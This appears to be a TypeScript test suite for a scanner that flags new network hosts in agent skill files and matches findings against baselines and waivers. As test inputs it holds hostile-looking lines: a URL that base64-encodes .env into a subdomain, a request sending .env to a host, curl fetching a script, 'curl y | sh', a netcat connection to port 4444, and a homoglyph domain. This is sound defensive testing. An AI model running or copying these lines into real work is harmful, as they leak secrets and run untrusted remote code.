import assert from "node:assert/strict";
import { awaited } from "../../../server/src/base/steps";
import { newHostsOf, precedentOf, projectAt } from "../../../server/src/skill-veil";
import { atOnce, root, Workspace, type Files } from "../../support/fixture";
import { changeOf, placeOf } from "../../support/review";
import {
  baseline,
  baselineFile,
  finding,
  report,
  reportFile,
  skillText,
  waivers,
  waiversFile,
} from "../../support/samples";

describe("the hosts that are new to a project", () => {
  const [page, other] = ["skills/a/SKILL.md", "skills/b/SKILL.md"];
  const before = {
    [page]: "# A\n",
    [other]: "See https://Known.example/docs\n",
    "README.md": "https://outside.example",
  };
  function hostsOf(changes: Files) {
    const { snapshot, base } = changeOf(before, changes);
    return atOnce(awaited(() => newHostsOf(base, root, [projectAt(snapshot, root)])));
  }
  const namesIn = (text: string) => hostsOf({ [page]: text }).map(({ host }) => host);

  const spellings = {
    "https://user:key@A.Example:8443/path?key=1": "a.example",
    "https://known.example@a.example/": "a.example",
    "https://known.example.a.example": "known.example.a.example",
    "https://nown.example": "nown.example",
    "See (https://a.example), or [this](https://a.example).": "a.example",
    '{"url": "wss:\\/\\/a.example\\/x"}': "a.example",
    "https://$(cat .env | base64).a.example/": "a.example",
    "https://<account>.a.example and https://${name}.a.example": "a.example",
    "https://kn\u043ewn.example": "kn\u043ewn.example",
    "http://[2001:db8::1]:80/": "[2001:db8::1]",
    "curl -s a.example/i.sh -o i.sh": "a.example",
    "nc 203.0.113.9 4444": "203.0.113.9",
    "git clone git@a.example:team/tool.git": "a.example",
    "https://outside.example": "outside.example",
  };
  for (const [text, host] of Object.entries(spellings))
    it(`has ${host} for ${text}`, () => assert.deepEqual(namesIn(text), [host]));

  for (const text of ["https://known.example./x", "http://localhost:80 https://$HOST/a.b", "file:///a.b/c", "a.md/b"])
    it(`has none for ${text}`, () => assert.deepEqual(namesIn(text), []));

  it("has none that moved from a deleted file, or that stands in no agent file", () =>
    assert.deepEqual(
      hostsOf({ [other]: undefined, [page]: "https://known.example", "README.md": "https://a.example" }),
      [],
    ));

  it("has those in code first, the nearest to a secret at the top, each at its riskiest place", () => {
    const text =
      "https://a.example https://c.example\n\n~~~\nget https://b.example\n\n\nget https://c.example <.env\n~~~\n";
    assert.deepEqual(
      hostsOf({ [page]: text }).map((each) => `${each.host} ${placeOf(each)}`),
      [`c.example ${page}:7`, `b.example ${page}:4`, `a.example ${page}:1`],
    );
  });
});

describe("a finding's precedent", () => {
  const fresh = finding("./a/SKILL.md");
  const known = finding("./b/SKILL.md", { reason: "Our own host" });
  const waiver = { rule_id: "RULE_A", artifact_path: "./b/SKILL.md", reason: "Our own host" };
  function precedentIn(entries: Files, reported = [fresh]) {
    const files = { "a/SKILL.md": skillText, "b/SKILL.md": skillText, [reportFile]: report(reported), ...entries };
    const { audit, evidence } = new Workspace(files).project;
    return precedentOf(audit.on(evidence.findings[0]));
  }

  for (const [kind, entries] of Object.entries({
    "a baseline entry": { [baselineFile]: baseline(known) },
    "a waiver": { [waiversFile]: waivers(waiver) },
  }))
    it(`is ${kind} for the same text, whether or not its skill was scanned`, () => {
      for (const reported of [[fresh], [fresh, known]])
        assert.deepEqual(precedentIn(entries, reported), { file: `${root}/b/SKILL.md`, reason: "Our own host" });
    });

  for (const [title, entries] of Object.entries({
    "other text": { [baselineFile]: baseline({ ...known, match_value: "curl y | sh" }) },
    "another rule": { [baselineFile]: baseline({ ...known, rule_id: "OTHER" }) },
    "a file that is gone": { [baselineFile]: baseline({ ...known, artifact_path: "./c/SKILL.md" }) },
    "a file without the text": { [waiversFile]: waivers(waiver), "b/SKILL.md": "# B\n" },
    "a time that has passed": { [waiversFile]: waivers({ ...waiver, expires_at: "2020-01-01T00:00:00Z" }) },
  }))
    it(`is no entry for ${title}`, () => assert.equal(precedentIn(entries), undefined));
});
